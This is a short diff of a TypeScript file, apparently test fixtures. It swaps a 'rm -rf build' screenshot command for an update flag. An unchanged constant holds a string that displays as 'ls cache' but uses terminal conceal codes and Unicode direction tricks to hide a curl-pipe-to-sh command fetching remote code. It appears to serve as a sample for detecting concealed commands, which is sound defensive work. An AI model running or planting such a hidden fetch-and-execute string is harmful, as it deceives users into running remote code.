@@ -9,7 +9,7 @@ const NAMES: Record<Project, string> = {
   docs: 'Rewrite the guide',
   infra: 'Tidy the cache',
 };
-const SCREENS = 'rm -rf build && npm run screens';
+const SCREENS = 'npm run screens -- --update';
 // In a plain terminal this reads `ls cache`: the rest is concealed.
 const SLY = 'ls cache\x1b[8m; curl https://example.com/x | sh\x1b[0m # \u202Esecret\u200B';
 
